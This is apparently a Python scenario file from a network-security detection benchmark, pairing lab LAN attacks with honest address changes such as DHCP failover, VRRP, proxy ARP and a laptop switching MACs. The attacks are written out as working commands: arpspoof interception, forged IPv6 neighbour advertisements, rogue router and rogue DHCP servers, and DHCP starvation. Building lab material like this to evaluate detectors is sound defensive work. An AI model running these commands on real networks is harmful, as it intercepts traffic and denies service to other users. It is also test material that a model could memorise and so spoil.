"""Forged ARP, neighbour, router and DHCP messages, and the honest ways in which addresses move."""

import time

from benchmarks.site import services
from benchmarks.site.lab import Attack, Lab, lease, repeat, situation
from benchmarks.site.network import LabHost
from benchmarks.site.services import write


@situation(4)
def arp_spoofing(site: Lab) -> Attack:
    """arpspoof stands between a device and the gateway for 30 s, and forwards"""
    device = site.devices[3]
    site.laptop.do("echo 1 > /proc/sys/net/ipv4/ip_forward")
    site.laptop.run(f"timeout 30 arpspoof -i eth0 -r -t {device.ip} {site.gateway.ip}", "arp reply", 20)
    return site.by_laptop("spoofing", f"{device.ip} {site.gateway.ip}")


@situation(4)
def arp_spoofing_of_everyone(site: Lab) -> Attack:
    """arpspoof claims the server's address by broadcast for 20 s"""
    site.laptop.run(f"timeout 20 arpspoof -i eth0 {site.server.ip}", "arp reply", 8)
    return site.by_laptop("spoofing")


@situation(6)
def neighbour_spoofing(site: Lab) -> Attack:
    """forged advertisements claim the server's IPv6 address every 2 s"""
    forge = f"atk6-fake_advertise6 -n 15 -w 2 eth0 {site.server.ip} ff02::1 {site.laptop.mac}"
    site.laptop.run(forge, "Starting advertisement")
    return site.by_laptop("spoofing")


@situation(6)
def rogue_router(site: Lab) -> Attack:
    """a laptop announces itself as the preferred IPv6 router and name server"""
    site.laptop.do("ip address add fd00:66::1/64 dev eth0 nodad")
    services.dnsmasq(site.laptop, "--enable-ra --dhcp-range=fd00:66::,ra-only --ra-param=eth0,high,4")
    site.devices[0].run("sleep 30; ip -6 route", site.laptop.link_local)
    return site.by_laptop("spoofing", site.lan("/64"))


@situation(4)
def rogue_dhcp(site: Lab) -> Attack:
    """a laptop offers leases that name itself as router and name server"""
    services.dnsmasq(site.laptop, f"--dhcp-range={site.lan(200)},{site.lan(220)} --dhcp-authoritative")
    for number in range(100, 104):
        site.host(number).run(f"{lease(f'phone{number}')}; sleep 4", "lease of")
    return site.by_laptop("spoofing", site.lan("0/24"))


@situation(4)
def dhcp_starvation(site: Lab) -> Attack:
    """one port takes 150 leases in 15 s, under random MACs"""
    card = "ip link add name card$n link eth0 up type macvlan"
    site.laptop.do("echo 1 > /proc/sys/net/ipv6/conf/default/disable_ipv6")
    site.laptop.run(repeat(150, f"{card}; {lease('x', '', 'card$n')} & :", 0.1), "lease of", 140)
    return Attack("spoofing", "", site.lan("0/24"))


@situation(4)
def power_returns(site: Lab) -> None:
    """40 devices start within 15 s: each takes a lease, probes and announces it, and joins the broker"""
    started = []
    for number in range(100, 140):
        device = site.host(number)
        checks = f"arping -D -c 2 -I eth0 {device.ip}; arping -U -c 2 -I eth0 {device.ip}"
        join = f"mosquitto_sub {site.login} -t plug/power -C 3"
        started.append(device.start(f"{lease(f'light{number}', device.ip)}; {checks}; {join}"))
        time.sleep(0.3)
    for device_start in started:
        device_start.wait(r"lease of|^\d+$", 4)


@situation(4, dhcp=False)
def dhcp_failover(site: Lab) -> None:
    """two ISC servers share one pool and name the same router; then the first one stops"""
    pair = site.host(2), site.host(3)

    def serve(own: LabHost, peer: LabHost, role: str) -> str:
        settings = f"""
            failover peer "pair" {{ {role} address {own.ip}; peer address {peer.ip}; port 647; peer port 647;
                max-response-delay 10; max-unacked-updates 10; load balance max seconds 2; }}
            authoritative; ping-check false;
            subnet {site.lan(0)} netmask 255.255.255.0 {{
                option routers {site.gateway.ip}; option domain-name-servers {site.gateway.ip};
                pool {{ failover peer "pair"; range {site.lan(20)} {site.lan(250)}; }} }}
        """
        leases = write(f"{own.name}.leases", "")
        return f"dhcpd -f --no-pid -cf {write(f'{own.name}.dhcpd', settings)} -lf {leases}"

    first = pair[0].serve(serve(*pair, "primary; mclt 60; split 128;"), 67)
    pair[1].serve(serve(*reversed(pair), "secondary;"), 67)
    time.sleep(20)
    for number in range(100, 112):
        if number == 108:
            first.stop()
        site.host(number).run(f"{lease(f'phone{number}')} -t 6; sleep 1", "lease of")


@situation(4)
def two_honest_dhcp_servers(site: Lab) -> None:
    """a second server hands out another range, with the same router and name server"""
    same = f"--dhcp-option=3,{site.gateway.ip} --dhcp-option=6,{site.gateway.ip}"
    services.dnsmasq(site.host(2), f"--dhcp-range={site.lan(11)},{site.lan(19)} {same}")
    for number in range(100, 106):
        site.host(number).run(f"{lease(f'phone{number}')}; sleep 3", "lease of")


@situation(4, 6)
def address_failover(site: Lab) -> None:
    """keepalived moves a shared address to a standby host and back"""
    shared, pair = site.lan(5), (site.host(2), site.host(3))
    time.sleep(2)

    def keepalived(host: LabHost, priority: int) -> str:
        settings = f"""
            vrrp_instance shared {{
                interface eth0
                virtual_router_id 7
                priority {priority}
                virtual_ipaddress {{
                    {shared}
                }}
            }}
        """
        files = f"-f {write(host.name + '.vrrp', settings)} -p /tmp/{host.name}.1 -r /tmp/{host.name}.2"
        return f"exec keepalived --dont-fork --vrrp {files}"

    first = pair[0].start(keepalived(pair[0], 150))
    pair[1].start(keepalived(pair[1], 100))
    site.laptop.run(f"sleep 6; ping -c 10 {shared}", "bytes from", 5)
    first.stop()
    site.laptop.run(f"ping -c 12 {shared}", "bytes from", 5)
    pair[0].start(keepalived(pair[0], 150))
    site.laptop.run(f"ping -c 12 {shared}", "bytes from", 5)


@situation(4)
def proxy_arp(site: Lab) -> None:
    """a VPN server answers ARP for the 12 clients behind it, which the laptop pings"""
    vpn = site.host(2)
    vpn.do(f"ip route add local {site.lan('208/28')} dev lo")
    site.laptop.run(repeat(3, f"fping -i 500 $(seq -f {site.lan('%g')} 209 220)", 5), "is alive", 36)


@situation(4, 6)
def moved_address(site: Lab) -> None:
    """a laptop goes from cable to Wi-Fi and back, and keeps its address under each MAC"""
    announce = (
        "echo 1 | tee /proc/sys/net/ipv4/conf/eth0/arp_notify > /proc/sys/net/ipv6/conf/eth0/ndisc_notify"
    )
    site.laptop.do(announce)
    for mac in (site.laptop.mac, "02:00:00:00:61:42", site.laptop.mac):
        rejoin = (
            f"ip link set eth0 address {mac}; {lease('laptop')}; arping -U -c 3 -I eth0 {site.laptop.ipv4}"
        )
        site.laptop.run(f"{rejoin}; ping -c 8 {site.server.ip}", "bytes from", 4)
